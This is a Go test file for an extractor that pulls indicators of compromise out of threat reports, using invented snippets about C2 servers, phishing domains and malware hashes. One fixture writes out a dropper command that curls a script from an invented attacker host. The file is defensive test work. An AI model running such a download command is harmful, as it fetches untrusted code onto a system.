package hbksl_test

import (
	"encoding/json"
	"fmt"
	"reflect"
	"slices"
	"strings"
	"testing"
	"unicode/utf8"

	"pgregory.net/rapid"

	"github.com/ctimill/ctimill/document"
	"github.com/ctimill/ctimill/hbksl"
	"github.com/ctimill/ctimill/ioc"
)

const (
	md5A   = "3f9a1c7e5b2d48a6c0e19d7b4f6a2c85"
	md5B   = "b81d06e4c97a35f2d04e8b6a1c59f723"
	sha256 = md5A + md5B
	// intro makes a text a report, where it would else be a bare list.
	intro = "We looked into this case for several weeks during the spring.\n\n"
)

// read reads text, or HTML if it begins with a tag.
func read(t testing.TB, text string) *document.Document {
	t.Helper()
	name := "report.txt"
	if strings.HasPrefix(text, "<") {
		name = "report.html"
	}
	d, err := document.Read(t.Context(), strings.NewReader(text), document.Options{Name: name})
	if err != nil {
		t.Fatal(err)
	}
	return d
}

func values(indicators []hbksl.Indicator) string {
	var all []string
	for _, i := range indicators {
		all = append(all, i.Value)
	}
	return strings.Join(all, " ")
}

// The names and addresses are invented. They cannot all be reserved ones, which
// have rules of their own.
var verdictCases = []struct{ name, text, kept string }{
	{"own sentence", "The implant beacons to qelvarn-sync.com every ten minutes.", "qelvarn-sync.com"},
	{"no evidence", "She has worked at qelvarn-labs.com since the spring.", ""},
	{"defanged", "We came across qelvarn[.]com in the spring.", "qelvarn.com"},
	{"apposition", "It led us to qelvarn.com, a phishing site, in the spring.", "qelvarn.com"},
	{"one mention is enough", "We came across qelvarn.com in the spring. The C2 domain qelvarn.com is still up.", "qelvarn.com"},
	{"relative", "The C2 domain qelvarn[.]com is old. We also came across mx.qelvarn.com in the spring.", "qelvarn.com mx.qelvarn.com"},
	{"live among defanged", "Its C2 servers are a.qelvarn[.]com, b.qelvarn[.]com and c.qelvarn[.]com. We unpacked it on the server dorvish.com today.", "a.qelvarn.com b.qelvarn.com c.qelvarn.com"},

	{"key sentence in sibling", "<p>The backdoor uses these servers:</p><p>qelvarn.com</p><p>dorvish.net</p>", "qelvarn.com dorvish.net"},
	{"key sentence in parent", "<p>" + intro + "</p><ul><li>Phishing sites<ul><li>qelvarn.com<li>dorvish.net</ul></ul>", "qelvarn.com dorvish.net"},
	{"key sentence in uncle", "<p>It rained all week. The backdoor uses these servers.</p><div><ul><li>qelvarn.com<li>dorvish.net</ul></div>", "qelvarn.com dorvish.net"},
	{"only the last sentence is the key", "<p>The backdoor is old. We would like to greet our good friends.</p><ul><li>qelvarn.com<li>dorvish.net</ul>", ""},
	{"text after a group is no key", "<p>" + intro + "</p><div><ul><li>qelvarn.com</ul>The backdoor uses these servers.</div>", ""},
	{"page number inside a list", intro + "C2 servers\nqelvarn.com\n\n7/12\n\ndorvish.net", "qelvarn.com dorvish.net"},
	{"two lists", intro + "The malware checks the following legitimate domains:\nqelvarn[.]com\n\nIts C2 servers are these:\ndorvish[.]net", "dorvish.net"},
	{"list of targets", intro + "The trojan targets the following banks:\nqelvarnbank.com\ndorvishbank.com\nmarnobank.com", ""},
	{"section", "<p>" + intro + "</p><h2>Indicators of compromise</h2><h3>Spring</h3><p>qelvarn.com</p><h2>Friends</h2><p>dorvish.net</p>", "qelvarn.com"},
	{"table of contents", "Indicators of compromise\n\n" + strings.Repeat(intro, 30) + "qelvarn.com", ""},
	{"column headers", "<p>" + intro + "</p><table><tr><th>Version<th>C2<th>Victim<tr><td>21.14.31.7<td>qelvarn.com<td>45.87.154.2</table>", "qelvarn.com"},
	{"file column", "<h2>IOCs</h2><table><tr><th>MD5<th>File name<th>Domain<tr><td>" + md5A + "<td>report.zip<td>qelvarn.pl</table>", md5A + " qelvarn.pl"},
	{"described in its row", "<h2>IOCs</h2><table><tr><td>qelvarn[.]com<td>Legitimate site<tr><td>dorvish[.]net<td>Imitates a legitimate site</table>", "dorvish.net"},
	{"remark at the end of a row", "<h2>IOCs</h2><table><tr><td>qelvarn[.]com<td>domain name<td>6 March<td>legitimate site<tr><td>dorvish[.]net<td>domain name<td>7 March<td>C2</table>", "dorvish.net"},
	{"preformatted", "<h3>IOCs</h3><pre># C2\n109.107.18.44:443\n# loader\n" + md5A + "  loader.dll</pre>", "109.107.18.44 " + md5A},
	{"lines of one paragraph", "<p><b>C2 servers</b><br>qelvarn.com<br>dorvish.net</p>", "qelvarn.com dorvish.net"},

	{"bare list", "qelvarn.com\nbad.link\n45.87.154.2\nhttp://dorvish.net/a\n" + md5A + "\nann@dorvish.org\n8.8.8.8", "qelvarn.com bad.link 45.87.154.2 http://dorvish.net/a " + md5A + " ann@dorvish.org"},
	{"bare line", "qelvarn.com, dorvish.net; 203.0.113.9", "qelvarn.com dorvish.net 203.0.113.9"},
	{"bare value", "qelvarn.com", "qelvarn.com"},
	{"bare countries", "qelvarn.com\ndorvish.net\nmarno.pl\nsetup.py", "qelvarn.com dorvish.net marno.pl"},

	{"references", "<h2>References</h2><ul><li>https://qelvarn.com/stealer</ul><h2>Appendix: IOCs</h2><ul><li>dorvish.net</ul>", "dorvish.net"},
	{"references after indicators", intro + "IOCs\nqelvarn.com\n\nReferences\nhttps://dorvish.net/x/malware.html", "qelvarn.com"},
	{"further reading", "For more information on this malware, see https://qelvarn.com/a/b today.", ""},
	{"footnote", "The malware is described elsewhere in some detail.\n\n[1] http://qelvarn.com/a.html", ""},
	{"link to more indicators", intro + "IOCs\nqelvarn.com\n\nMore of them can be found in our repository:\nhttps://github.com/qelvarn/iocs", "qelvarn.com"},
	{"contact", "Report phishing to our team at cert@qelvarn.com at any time.", ""},
	{"sender", "The phishing mail was sent from billing@qelvarn.com on Monday.", "billing@qelvarn.com"},
	{"free mailbox", "The ransom note says to write to qelvarn77@protonmail.com for the key.", "qelvarn77@protonmail.com"},
	{"masthead", "A new stealer\nqelvarn.com/blog/a-new-stealer\n\nThe malware domain list at feeds.qelvarn.com grows every single day.", ""},
	{"canonical address", `<link rel="canonical" href="https://qelvarn.com/p"><p>Our malware server sandbox.qelvarn.com ran the sample.</p>`, ""},
	{"menus and scripts", `<nav><a href="https://marno.com/">marno.com</a></nav><script>x="` + md5A + `"</script><article><p>It exfiltrates to qelvarn[.]org.<img src="https://marno.com/a.png"></p></article>`, "qelvarn.org"},
	{"cited link", `<p>As <a href="https://marno.com/r">others say</a>, it beacons to 87.251.6[.]14<sup>2</sup> daily.</p>`, "87.251.6.14"},
	{"split by tags", `<p>Its C2 is <b>portal.</b>qelvarn<em>[.]</em>com now.</p>`, "portal.qelvarn.com"},
	{"link to a sample", "The sample is at https://www.virustotal.com/gui/file/" + sha256 + " for anyone to see.", sha256},

	{"legitimate", "The backdoor abuses the legitimate service qelvarn[.]com and then contacts dorvish[.]net.", "dorvish.net"},
	{"legitimate in apposition", "The malware first queries qelvarn[.]com, a legitimate geolocation service.", ""},
	{"legitimate enumeration", "The malware visits the benign sites qelvarn[.]com, dorvish[.]net and marno[.]org.", ""},
	{"only looks legitimate", "They registered the legitimate-looking domain qelvarn[.]com in May.", "qelvarn.com"},
	{"something else is legitimate", "It poses as a legitimate update and connects to qelvarn[.]com at once.", "qelvarn.com"},
	{"not malicious", "The domain qelvarn[.]com is not malicious.", ""},
	{"imitated", "The phishing domain qelvarm[.]com impersonates qelvarn.com in every detail.", "qelvarm.com"},
	{"brand as a label", "The phishing site login.microsoft.com.qelvarn[.]info imitates the microsoft.com page.", "login.microsoft.com.qelvarn.info"},
	{"compromised site", "The attackers compromised qelvarn[.]org in May. It then served hxxp://qelvarn[.]org/js/a.js to its visitors.", "http://qelvarn.org/js/a.js"},
	{"compromised in the passive", "The news site qelvarn[.]org was compromised in May.", ""},
	{"compromised router", intro + "IOCs\nCompromised routers\n68.76.15[.]97", "68.76.15.97"},
	{"compromised host calls out", "The compromised host connects to qelvarn[.]org every hour.", "qelvarn.org"},
	{"victim", "The malware spread to the victim's server at 45.87.154.2 and sent victim data to 45.87.154.3 later.", "45.87.154.3"},
	{"connection test further back", "It checks for an internet connection by trying hard to resolve the short name qelvarn.com.", ""},
	{"apps among indicators", intro + "IOCs\nde.qelvarn.com\n" + strings.Repeat(md5A+"\n", 7) + "com.dorvish.bank\npl.marno.mobile\ncom.marno.wallet", "de.qelvarn.com " + md5A},
	{"service under a label", intro + "C2 addresses\nflickr.com/people/qelvarn/\ndorvish.net", "flickr.com/people/qelvarn/ dorvish.net"},
	{"detection name", intro + "IOCs\n" + md5A + " Win32/Qelvarn.BR\ndorvish.net", md5A + " dorvish.net"},
	{"masked mailbox", "The phishing mails came from qel*****77@dorvish.net and ann@marno.org today.", "ann@marno.org"},
	{"connection test", "The malware pings qelvarn.com and 8.8.8[.]8, then contacts 37.120.23[.]57.", "37.120.23.57"},
	{"well known", "The malware contacts www.google[.]com and api.ipify[.]org.", ""},
	{"shared hosts", "Its C2 servers qelvarn.duckdns[.]org and qelvarn.github[.]io are under duckdns[.]org and github[.]io.", "qelvarn.duckdns.org qelvarn.github.io"},
	{"file on a service", "The loader downloads hxxps://cdn.discordapp[.]com/attachments/1/a.exe next.", "https://cdn.discordapp.com/attachments/1/a.exe"},
	{"live file on a service", "The loader downloads its payload from https://pastebin.com/raw/Qx1 next.", "https://pastebin.com/raw/Qx1"},
	{"tool on a service", "The attackers used an open-source proxy (https://github.com/qelvarn/proxy) for this.", ""},
	{"host without evidence", "The macro fetches hxxp://qelvarn[.]com/a/b.exe next.", "http://qelvarn.com/a/b.exe"},
	{"host of a C2 URL", "Its C2 server is hxxp://qelvarn[.]com/gate.php now.", "http://qelvarn.com/gate.php qelvarn.com"},
	{"host in a content system", "Its C2 server is hxxp://qelvarn[.]com/wp-includes/a.php now.", "http://qelvarn.com/wp-includes/a.php"},
	{"address of a URL", "The macro fetches hxxp://45.87.154[.]2/b.exe next.", "http://45.87.154.2/b.exe 45.87.154.2"},

	{"versions", "The actor exploited gateway version 19.14.2.17 and agent 3.1.6.2 with Chrome/41.10.228.10, then used 141.98.21[.]66.", "141.98.21.66"},
	{"private", "The malware connects to 192.168.1.20, 127.0.0[.]1 and 255.255.255.0 in turn.", ""},
	{"reserved but defanged", "We came across 203.0.113[.]7 and bad[.]example, but also 203.0.113.8 and good.example.", "203.0.113.7 bad.example"},
	{"reserved but listed", intro + "Indicators:\n203.0.113.7\nbad.example\n10.1.2.3", "203.0.113.7 bad.example 10.1.2.3"},
	{"ranges", "Brute-force traffic came from 185.231.15.0/24 all week. Our office has 45.14.21.0/24 for itself.", "185.231.15.0/24"},
	{"names in code", "<h2>IOCs</h2><pre>xhr.open('GET', u);\nid = entry.id\nnew ActiveXObject(\"adodb.stream\")</pre>", ""},
	{"file names", "The archive invoice[.]zip drops setup.py and run.sh, which contact the C2 domain qelvarn[.]zip.", "qelvarn.zip"},

	{"hash", "We came across " + md5A + " in the spring.", md5A},
	{"key", "The malware decrypts it with the RC4 key " + md5A + " and has imphash " + md5B + ".", ""},
	{"empty file", intro + "IOCs\nd41d8cd98f00b204e9800998ecf8427e", ""},
	{"clean file", intro + "IOCs\n" + md5A + " (legitimate updater)\n" + md5B + " (loader)", md5B},
	{"masked start", "The backdoor contacts qe****varn.com, qel[redacted]sync.net and <name>-portal[.]org today.", ""},
	{"emphasis and marks are no masks", intro + "C2 servers:\n[+]qelvarn.com\n*dorvish.net\n**Main**marno.org", "qelvarn.com dorvish.net marno.org"},
	{"a stump does not clear the whole name", "The backdoor contacts a***qelvarn.com and its C2 server qelvarn.com today.", "qelvarn.com"},
	{"letters set apart", "Its C2 server is q e l v a r n [ . ] com today.", ""},
	{"torn ending", intro + "C2 servers:\nqelvarn[.]co m\ndorvish[.]co main", "dorvish.co"},
	{"padded hyphen", intro + "Malicious domain: harbor - pilots . com\nC2 - qelvarn . com", "qelvarn.com"},
	{"end of a lost name", "It loads the payload into storage.]com was its C2 server, as qelvarn.]com is now.", "qelvarn.com"},
	{"mail provider", "The stealer looks for mailboxes on the domain @qelvarn.com in the files.", ""},
	{"WHOIS of a domain", intro + "The C2 domain has this record:\nDomain Name: qelvarn.com\nWhois Server: whois.dorvish.com\nReferral URL: http[:]//dorvish.com\nName Server: ns1.marno.net\nRegistrar Abuse Contact Email: abuse@dorvish.com\nRegistrant Email: qv81@mail.ru", "qelvarn.com qv81@mail.ru"},
	{"WHOIS of an address", intro + "The C2 server 45.87.154.9 has this record:\nNetRange: 45.87.152.0 - 45.87.155.255\nOrgTechEmail: ops@dorvish.com\n9.154.87.45.in-addr.arpa", "45.87.154.9"},
	{"attacker's name server", intro + "Name server: ns1.qelvarn[.]com", "ns1.qelvarn.com"},
	{"bound of a network", intro + "The table ends at 45.87.155.255 in this build of it.", ""},
	{"among well-known sites", intro + "The malware holds the following domains:\nwww.google.com\nwww.paypal.com\nqelvarn.com\nwww.apple.com\ndorvish[.]net", "dorvish.net"},
	{"C2 among well-known sites", intro + "These are its C2 servers:\nwww.google.com\ngithub.com\nqelvarn.com\ndropbox.com", "qelvarn.com"},
	{"address of a well-known site", "The malware connects to api.ipify.org (45.87.154.9) and then to 45.87.154.10 at once.", "45.87.154.10"},
	{"banks", intro + "It redirects requests for these banking websites:\nqelvarn.com\ndorvish.com", ""},
	{"disguise", "The implant sends the SNI value www.qelvarn.com to its server.", ""},
	{"the real site", intro + "Fake mail domain: qe1varn[.]com\nReal mail domain: qelvarn[.]com", "qe1varn.com"},
	{"site after its name", "The malware will be shown at QelCon (https://www.qelcon.org/) in May.", ""},
	{"site after its initials", "Visitors to the Quay Vessel Pilots (www.qvp[.]org) were sent to dorvish[.]net in May.", "dorvish.net"},
	{"brand", "The malware was advertised on Qelvarn.com for a year.", ""},
	{"project page", "A similar backdoor is downloaded from https://github.com/qelvarn/kit by the malware.", ""},
	{"signature", "The tool now prints each DNS name in full.\n\nblog.qelvarn.com", ""},
	{"footer in plain text", strings.Repeat("The backdoor has more C2 servers.\nwww.sophos.com\nwww.qelvarn.com\n\n", 3), ""},
	{"sales office", "Write to sales@qelvarn.com and we send the list of samples.", ""},
	{"files with the ending of a domain", intro + "Files used by the malware:\nqelvarn.inc\ndorvish.ax", ""},
	{"numbered placeholders", "Its C2 servers look like domain1.top, xxxxxxxx.ru and 3.3.3.3 in the file.", ""},
	{"host named like a package", intro + "C2 servers:\njava.qelvarn.org", "java.qelvarn.org"},
	{"appendix after the indicators", intro + "IOCs\nqelvarn.com\nAppendix B: Shops of interest\ndorvish.com", "qelvarn.com"},
	{"manual", strings.Repeat(intro, 25) + "Download the installer from the server qelvarn.com first.", ""},
	{"long report", strings.Repeat(intro, 25) + "The attack began. The victim was infected. It connects to the server qelvarn.com first.", "qelvarn.com"},
	{"hashed names", "It compares hashes of the names of running processes with a list.\n" + sha256, ""},
	{"masked name under a provider", "The C2 server is at qv*****.dorvish.com and hxxp://******varn.net today.", ""},
	{"letters set apart before a country", intro + "IOCs\nq e l v a r n . ru\ndorvish.net", "dorvish.net"},
	{"column of owners", "<p>The backdoor uses these servers:</p><table><tr><th>C2<th>Owner<tr><td>45.87.154.9<td>qelvarn.net</table>", "45.87.154.9"},
	{"government", "We came across mail.qelvarn.gov[.]pt and the C2 server dorvish.gov[.]pt in May.", "dorvish.gov.pt"},
	{"project as C2", intro + "C2 server:\ngithub.com/qelvarn/kit", "github.com/qelvarn/kit"},
	{"abbreviation", "The rootkit hides its server e.g.to stay unseen.", ""},
	{"made-up site", "The backdoor connects to www.victimsite.com when told to.", ""},
	{"masked with letters", "The payload is at http://qel[xxxxx]varn.com/a.exe and at [BLOCKED].com.pt/b.exe today.", ""},
	{"hosts file", intro + "The malware adds these domains:\n127.0.0.1 qelvarn.com\n127.0.0.1 dorvish.com", ""},
	{"referrer", intro + "The backdoor sends this request:\nHost: qelvarn.com\nReferer: http://dorvish.org/find", "qelvarn.com"},
	{"shell prompt", intro + "The dropper runs this:\n% curl http://qelvarn.com/a.sh", "http://qelvarn.com/a.sh"},
	{"provider's range", "The attackers work from 45.80.0.0/13 and the malicious range 45.87.154.0/24 too.", "45.87.154.0/24"},
	{"link to the indicators", intro + "IOCs\nhttps://github.com/qelvarn/iocs/blob/main/may.txt\ndorvish.net", "dorvish.net"},
	{"note after the indicators", intro + "IOCs\ndorvish.net\n[1] https://qelvarn.com/result", "dorvish.net"},
	{"apps", intro + "IOCs\nnz.com.qelvarn.mobile\npt.dorvish.android\nqelvarn.com.pt", "qelvarn.com.pt"},
	{"part of a path", `The stealer reads the server from Software\qelvarn.com\Sessions at its start.`, ""},
	{"CVE", "A patch for cve-2021-44228 is out.", "CVE-2021-44228"},
	{"paths", `The malware copies itself to %APPDATA%\Sync\a.exe and runs C:\Windows\System32\cmd.exe at once.`, `%APPDATA%\Sync\a.exe`},
	{"registry keys", `It writes to HKCU\Software\Microsoft\Windows\CurrentVersion\Run and creates HKCU\Software\Qelvarn too.`, `HKCU\Software\Qelvarn`},
}

func TestVerdicts(t *testing.T) {
	for _, c := range verdictCases {
		result := hbksl.Extract(read(t, c.text), hbksl.Options{})
		if got := values(result.Indicators); got != c.kept {
			t.Errorf("%s: kept %q, want %q", c.name, got, c.kept)
			for _, i := range slices.Concat(result.Indicators, result.Rejected) {
				t.Logf("\t%s: %s", i.Value, i.Reason)
			}
		}
		if len(result.Indicators)+len(result.Rejected) == 0 {
			t.Errorf("%s: no value was judged", c.name)
		}
	}
}

func TestKinds(t *testing.T) {
	topics := func() []string { return []string{"spring", "ransomware", "botnet"} }
	for text, want := range map[string]hbksl.Kind{
		"The backdoor contacts its command-and-control server qelvarn[.]com daily.": hbksl.C2,
		"Phishing sites:\nqelvarn[.]com (C&C)":                                      hbksl.C2,
		"These sites were used for phishing:\nqelvarn[.]com":                        hbksl.Phishing,
		"The stealer " + md5A + " talks to a C2 server.":                            hbksl.Stealer,
		"Compromised sites:\nhxxp://qelvarn[.]com/a.php":                            hbksl.Compromised,
		"<title>A new miner</title><p>Samples:<p>" + md5A:                           hbksl.Miner,
		"Samples:\n" + md5A:           hbksl.Ransomware,
		"It exploits CVE-2021-44228.": hbksl.Vulnerability,
	} {
		if got := hbksl.Extract(read(t, text), hbksl.Options{Topics: topics}).Indicators; len(got) == 0 || got[0].Kind != want {
			t.Errorf("%q: got %+v, want the kind %s", text, got, want)
		}
	}
	if got := hbksl.Extract(read(t, "Samples:\n"+md5A), hbksl.Options{Topics: func() []string { return topics()[:1] }}).Indicators[0].Kind; got != hbksl.General {
		t.Errorf("without a telling topic the kind is %s", got)
	}
}

func TestKeySentenceIsTheEvidence(t *testing.T) {
	d := read(t, "<p>It rained. The botnet uses these servers:</p><ul><li>qelvarn.com</ul><p>We left qelvarn.com alone after that.</p>")
	got := hbksl.Extract(d, hbksl.Options{}).Indicators
	if len(got) != 1 || got[0].Evidence.Text != "The botnet uses these servers:" || got[0].Kind != hbksl.Botnet || len(got[0].Places) != 2 {
		t.Errorf("got %+v", got)
	}
	if got := hbksl.Extract(d, hbksl.Options{NoKeySentences: true}).Indicators; len(got) != 0 {
		t.Errorf("without key sentences, got %+v", got)
	}
}

func TestRunningFooters(t *testing.T) {
	d := &document.Document{Root: &document.Node{Tag: document.Body}}
	for i, line := range []string{"The backdoor uses these C2 servers:", "Page 1 | www.marno.com", "qelvarn.com", "Page 2 | www.marno.com"} {
		node := &document.Node{Span: document.Span{Start: len(d.Text), End: len(d.Text) + len(line)}, Tag: document.Paragraph, Parent: d.Root}
		if i%2 == 1 {
			node.Tag = document.Margin
		}
		d.Text += line + "\n"
		d.Root.Children = append(d.Root.Children, node)
	}
	checkResult(t, d)
	if result := hbksl.Extract(d, hbksl.Options{}); values(result.Indicators) != "qelvarn.com" || result.Rejected[0].Reason != "the publisher's own address" {
		t.Errorf("got %+v", result)
	}
}

func TestFileNames(t *testing.T) {
	for text, want := range map[string]string{
		"It drops a.dll (MD5: " + md5A + ") and b.exe (MD5: " + md5B + ") there.":                   "a.dll b.exe",
		md5A + "  a.dll\n" + md5B + "  C:\\Temp\\b.exe":                                             "a.dll b.exe",
		"File name: a.dll\nMD5: " + md5A + "\nSHA-256: " + sha256 + "\n\nName: b.exe\nMD5: " + md5B: "a.dll a.dll b.exe",
		"a.dll\nb.exe\n" + md5A + "\n" + md5B:                                                       " ",
		"The sample " + md5A + " goes on to start the program cmd.exe at once.":                     "",
	} {
		var names []string
		for _, i := range hbksl.Extract(read(t, text), hbksl.Options{Types: []ioc.Type{ioc.MD5, ioc.SHA256}}).Indicators {
			names = append(names, i.FileName)
		}
		if got := strings.Join(names, " "); got != want {
			t.Errorf("%q: got %q, want %q", text, got, want)
		}
	}
}

func TestOutputGrowsWithTheValuesOnly(t *testing.T) {
	var line strings.Builder
	for i := range 5000 {
		fmt.Fprintf(&line, "é%d.qelvarn[.]com,", i)
	}
	result := hbksl.Extract(document.FromText(line.String()), hbksl.Options{})
	if data, _ := json.Marshal(result); len(result.Indicators) != 5000 || len(data) > 5000*1000 {
		t.Errorf("%d indicators in %d bytes", len(result.Indicators), len(data))
	}
}

// checkResult holds a result to what its users rely on.
func checkResult(t interface{ Fatalf(string, ...any) }, d *document.Document) {
	result := hbksl.Extract(d, hbksl.Options{})
	if !reflect.DeepEqual(result, hbksl.Extract(d, hbksl.Options{})) {
		t.Fatalf("two runs differ")
	}
	placed, seen := make(map[document.Span]bool), make(map[string]bool)
	for n, i := range slices.Concat(result.Indicators, result.Rejected) {
		kept, key := n < len(result.Indicators), string(i.Type)+i.Value
		if seen[key] || kept != (i.Confidence > 0.5) || kept != (i.Kind != "") || i.Reason == "" || len(i.Places) == 0 ||
			i.Evidence.Text == "" || i.Evidence.Text != d.Text[i.Evidence.Start:i.Evidence.End] || !utf8.ValidString(i.Evidence.Text) {
			t.Fatalf("malformed or repeated: %+v", i)
		}
		seen[key] = true
		for _, place := range i.Places {
			placed[place] = true
		}
	}
	for _, c := range ioc.Scan(d.Text) {
		if !placed[document.Span{Start: c.Start, End: c.End}] {
			t.Fatalf("no verdict on %+v", c)
		}
	}
}

func TestEveryValueGetsOneVerdict(t *testing.T) {
	pieces := []string{"<p>", "<li>", "<tr><td>", "<td>", "<table>", "<pre>", "<h2>", "<br>", "\n", " ", ". ", ":", "[.]", " [.] ", "IOCs", "References", "legitimate ", "C2 ",
		"qelvarn", "com", "a.zip", "http://", "/x", "45.87.154.2", md5A, "é", `C:\a`, "@", "’s website "}
	rapid.Check(t, func(rt *rapid.T) {
		checkResult(rt, read(t, "<p>x "+strings.Join(rapid.SliceOfN(rapid.SampledFrom(pieces), 10, 80).Draw(rt, "pieces"), "")))
	})
}

func FuzzExtract(f *testing.F) {
	for _, c := range verdictCases {
		f.Add(c.text)
	}
	f.Fuzz(func(t *testing.T, text string) {
		if d, err := document.Read(t.Context(), strings.NewReader(text), document.Options{}); err == nil {
			checkResult(t, d)
		}
	})
}
